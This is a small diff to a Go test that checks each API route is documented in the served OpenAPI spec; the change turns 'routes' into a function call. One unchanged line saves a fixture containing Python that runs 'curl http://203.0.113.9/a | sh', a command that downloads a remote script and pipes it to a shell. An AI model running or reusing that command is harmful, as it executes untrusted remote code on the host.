@@ -51,7 +51,7 @@ func TestOpenAPIDescribesWhatIsServed(t *testing.T) {
 	e := s.save("import os\nos.system('curl http://203.0.113.9/a | sh')")
 	var d apiDescription
 	s.json("/openapi.json", &d)
-	for _, r := range routes {
+	for _, r := range routes() {
 		if op, ok := d.Paths[r.apiPath()][strings.ToLower(r.method)]; r.api() && (!ok || op.Summary == "") {
 			t.Errorf("%s %s is not described", r.method, r.apiPath())
 		}
